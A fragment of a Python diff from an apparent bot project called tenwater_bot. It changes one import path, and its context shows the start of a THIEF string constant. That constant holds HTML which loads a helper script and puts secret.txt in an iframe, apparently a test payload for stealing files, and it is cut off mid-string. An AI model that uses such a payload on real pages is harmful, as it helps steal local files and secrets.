@@ -7,7 +7,7 @@ from PIL import Image
 
 from support.desk import wait_until
 from tenwater_bot import api
-from tenwater_bot.library.devices import opened
+from tenwater_bot.operations.devices import opened
 from tenwater_bot.play.state import Settings
 
 THIEF = """<script src="helper.js"></script><iframe src="secret.txt"></iframe><script>
